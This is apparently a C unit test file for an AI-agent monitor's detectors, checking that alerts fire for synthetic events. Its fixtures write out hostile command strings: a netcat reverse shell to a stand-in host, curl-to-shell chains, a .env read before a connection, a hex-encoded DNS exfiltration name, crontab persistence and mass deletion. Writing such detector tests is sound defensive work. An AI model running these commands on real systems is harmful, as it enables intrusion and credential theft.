/* Each detector gets made-up events, under the shipped settings, and must fire or stay quiet. */
#include "core/detect/detectors.h"
#include "core/util/clock.h"
#include "tests/unit/unit.h"

static struct policy policy;
static struct detectors *detectors;
static struct buffer raised; /* "KIND:SEVERITY " for each alert since the last check. */
static int64_t seq, now, repeats;

static int64_t on_alert(void *context UNUSED, const struct alert *alert)
{
	scoped_event *event = alert_to_event(alert);

	assert_true(*event->alert.why && *event->alert.message);
	buffer_printf(&raised, "%s:%s ", alert->kind, severity_names[alert->severity]);
	return ++seq;
}

static void on_repeat(void *context UNUSED, const struct journal_event *event)
{
	repeats = event->repeat.count;
}

#define assert_raised(kinds)                                                                       \
	(assert_string_equal(buffer_text(&raised), kinds), buffer_free(&raised))
#define assert_quiet() assert_raised("")

static int64_t add(struct journal_event *event)
{
	int64_t own = event->seq = ++seq;

	event->time = now;
	detectors_add(detectors, event);
	return own;
}

static int64_t allow(struct action action)
{
	struct journal_event event = journal_event_of_action(
		&action, &(struct decision){ VERDICT_ALLOW, .by = BY_DEFAULT });

	return add(&event);
}

/* The pid of each exec is its seq. */
static int64_t run(int64_t parent, const char *line)
{
	scoped_strlist argv = { 0 };

	strlist_split(&argv, line, " ");
	return allow((struct action){
		ACTION_EXEC, (int)seq + 1, parent,
		.exec = { argv.items[0], argv, .cwd = "/w",
			  .role = text_equal(argv.items[0], "sh") ? ROLE_SHELL : ROLE_COMMAND } });
}

static void end(int64_t exec, int status)
{
	add(EVENT_OF(EVENT_EXIT, .exit = { (int)exec, { .is_set = true, .value = status } }));
}

static void write_file(int64_t author, enum write_op op, const char *path)
{
	allow((struct action){ ACTION_WRITE, .command = author,
			       .write = { path, op, .is_original = op == OP_DELETE } });
}

static void connect_to(int64_t author, const char *host, int port)
{
	allow((struct action){ ACTION_CONNECT, .command = author,
			       .net = { .host = host, .port = port } });
}

static void start(void)
{
	add(EVENT_OF(EVENT_START, .start = { .workspace = "/w", .home = "/h" }));
}

static int set_up(void **state UNUSED)
{
	struct profile *layer = array_push(policy.layers, policy.count);
	scoped_yaml_file root = { 0 };
	struct error err;

	layer->name = xstrdup("shipped");
	assert_int_equal(yaml_file_load(&root, "profiles/rules/detectors.yaml", &err), 0);
	assert_int_equal(profile_read(layer, &root, &err), 0);
	detectors =
		detectors_new(&policy, (struct detector_hooks){ on_alert, .repeat = on_repeat });
	now = NS_PER_SECOND;
	start();
	return 0;
}

static int tear_down(void **state UNUSED)
{
	detectors_free(detectors);
	policy_free(&policy);
	buffer_free(&raised);
	return 0;
}

TEST(decoy)
{
	write_file(run(0, "grep x"), OP_READ, "/h/notes");
	assert_quiet();
	add(EVENT_OF(EVENT_DECOY_READ, .decoy_read.path = "/h/.aws/credentials"));
	assert_raised("decoy:medium ");
	connect_to(0, "a.example", 443);
	assert_raised("secret-then-connect:high ");
}

TEST(secret_then_connect)
{
	write_file(0, OP_CREATE, "test.key");
	run(0, "cat test.key .env.example");
	connect_to(0, "a.example", 443);
	assert_quiet();
	run(0, "cat .env");
	connect_to(0, "a.example", 443);
	assert_raised("secret-then-connect:medium ");
	now += 3600 * NS_PER_SECOND;
	connect_to(0, "b.example", 443);
	assert_quiet();
}

static void call_tool(const char *server, const char *path, bool fails)
{
	scoped_json *arguments = path ? json_pack("{ss}", "path", path) : json_object();
	int64_t call = allow((struct action){
		ACTION_MCP, .mcp = { .server = server, .tool = "t", .arguments = arguments } });

	add(EVENT_OF(EVENT_MCP_RESULT, .mcp_result = { call, server, "t", .is_error = fails }));
}

TEST(a_tool_call_can_read_a_secret_and_is_a_way_out)
{
	call_tool("files", "/w/.env", true);
	call_tool("chat", "hello", false);
	call_tool("files", "/w/.env", false);
	call_tool("files", "/w/README", false);
	call_tool("chat", NULL, false);
	assert_quiet();
	call_tool("chat", "hello", false);
	assert_raised("secret-then-connect:medium ");
}

TEST(a_chain_after_suspect_text_from_a_server_is_high)
{
	add(EVENT_OF(EVENT_MCP_FINDING, .mcp_problem = { "chat", "send", "odd text" }));
	add(EVENT_OF(EVENT_MCP_RESULT, .mcp_result = { 1, "web", "get", .suspicion = "odd text" }));
	assert_raised("prompt-injection:medium prompt-injection:medium ");
	call_tool("files", "/w/README", false);
	run(0, "cat .env");
	connect_to(0, "a.example", 443);
	assert_raised("secret-then-connect:high ");
}

TEST(download_then_run_from_a_file)
{
	int64_t curl = run(0, "curl -O a.example/x.sh");

	connect_to(curl, "a.example", 443);
	write_file(curl, OP_CREATE, "x.sh");
	run(0, "wc x.sh");
	run(0, "sh other.sh");
	assert_quiet();
	run(0, "sh x.sh");
	assert_raised("download-then-run:medium ");
}

TEST(download_then_run_through_a_pipe)
{
	int64_t shell = run(0, "sh -c script");

	connect_to(run(shell, "curl a.example"), "a.example", 443);
	run(shell, "python3 -m json.tool");
	assert_quiet();
	run(shell, "sh");
	assert_raised("download-then-run:medium ");
}

TEST(temporary_binary)
{
	write_file(run(0, "cc a.c"), OP_CREATE, "/tmp/built");
	run(0, "/tmp/built");
	assert_quiet();
	write_file(0, OP_CREATE, "/tmp/x");
	write_file(0, OP_CREATE, "/dev/shm/x");
	run(0, "/tmp/x");
	run(0, "/dev/shm/x");
	assert_raised("temporary-binary:low temporary-binary:medium ");
}

TEST(socket_shell)
{
	int64_t shell = run(0, "sh -c script");

	connect_to(run(shell, "nc a.example 80"), "a.example", 80);
	run(0, "nc -e sh never.connects.example 80");
	assert_quiet();
	run(shell, "sh -i");
	assert_raised("socket-shell:high ");
	connect_to(run(0, "nc -e sh a.example 80"), "a.example", 80);
	assert_raised("socket-shell:high ");
}

TEST(probing)
{
	for (int i = 0; i < 20; i++)
		connect_to(0, "a.example", 1 + i % 7);
	assert_quiet();
	connect_to(0, "a.example", 8);
	assert_raised("probing:medium ");
	for (int i = 0; i < 10; i++) {
		scoped_free char *address = xasprintf("192.0.2.%d", i);

		assert_quiet();
		connect_to(0, address, 22);
	}
	assert_raised("probing:medium ");
}

TEST(dns_data)
{
	add(EVENT_OF(EVENT_DNS,
		     .dns.host = "a-long-name-made-of-ordinary-words-2024-01.a.example"));
	assert_quiet();
	add(EVENT_OF(EVENT_DNS,
		     .dns.host = "4d7920736563726574206b65792069732068657265.a.example"));
	assert_raised("dns-data:medium ");
}

TEST(mass_deletion)
{
	int64_t git = run(0, "git checkout main"), rm = run(0, "rm -r src");

	for (int i = 0; i < 25; i++) {
		write_file(git, OP_DELETE, "file");
		assert_quiet();
		write_file(rm, OP_DELETE, "file");
	}
	assert_raised("mass-deletion:medium ");
}

TEST(persistence)
{
	run(0, "crontab -l");
	write_file(0, OP_CREATE, ".git/hooks/pre-commit.sample");
	assert_quiet();
	run(0, "crontab jobs");
	write_file(0, OP_MODIFY, "/h/.bashrc");
	assert_raised("persistence:medium persistence:medium ");
}

TEST(refused_call)
{
	add(EVENT_OF(EVENT_REFUSED, .refused.call = "keyctl"));
	assert_raised("refused-call:low ");
	add(EVENT_OF(EVENT_REFUSED, .refused.call = "ptrace"));
	assert_raised("refused-call:medium ");
}

TEST(lookalike_package)
{
	run(0, "pip install requests==2.0 an-unrelated-name");
	assert_quiet();
	run(0, "pip install reqeusts==2.0");
	assert_raised("lookalike-package:medium ");
}

TEST(failure_loop)
{
	for (int i = 0; i < 19; i++) {
		if (i == 9)
			write_file(0, OP_MODIFY, "main.c");
		assert_quiet();
		end(run(0, "make"), 2);
	}
	assert_raised("failure-loop:medium ");
}

TEST(runaway)
{
	add(EVENT_OF(EVENT_LIMITS, .limits.in_force.memory.limit = 1000000));
	add(EVENT_OF(EVENT_USAGE, .usage = { .memory = 700000, .processes = 999 }));
	assert_quiet();
	add(EVENT_OF(EVENT_USAGE, .usage = { .memory = 800000, .processes = 1000 }));
	assert_raised("runaway:medium runaway:medium ");
	for (int minute = 1; minute <= 20; minute++) {
		assert_quiet();
		now += 60 * NS_PER_SECOND;
		if (minute == 5)
			run(0, "make");
		add(EVENT_OF(EVENT_USAGE, .usage.cpu_ms = minute * 60000));
	}
	assert_raised("runaway:medium ");
}

TEST(prompt_injection)
{
	add(EVENT_OF(EVENT_MESSAGE, .message.role = TURN_RESULT));
	assert_quiet();
	add(EVENT_OF(EVENT_MESSAGE, .message.suspicion = "hidden characters"));
	assert_raised("prompt-injection:medium ");
}

TEST(repeats_are_counted_until_the_next_run)
{
	for (int i = 0; i < 5; i++)
		run(0, "crontab jobs");
	assert_raised("persistence:medium ");
	start();
	assert_int_equal(repeats, 5);
	run(0, "crontab jobs");
	assert_raised("persistence:medium ");
}

#define DETECTOR(name) cmocka_unit_test_setup_teardown(name, set_up, tear_down)

RUN(DETECTOR(decoy), DETECTOR(secret_then_connect),
    DETECTOR(a_tool_call_can_read_a_secret_and_is_a_way_out),
    DETECTOR(a_chain_after_suspect_text_from_a_server_is_high),
    DETECTOR(download_then_run_from_a_file), DETECTOR(download_then_run_through_a_pipe),
    DETECTOR(temporary_binary), DETECTOR(socket_shell), DETECTOR(probing), DETECTOR(dns_data),
    DETECTOR(mass_deletion), DETECTOR(persistence), DETECTOR(refused_call),
    DETECTOR(lookalike_package), DETECTOR(failure_loop), DETECTOR(runaway),
    DETECTOR(prompt_injection), DETECTOR(repeats_are_counted_until_the_next_run))
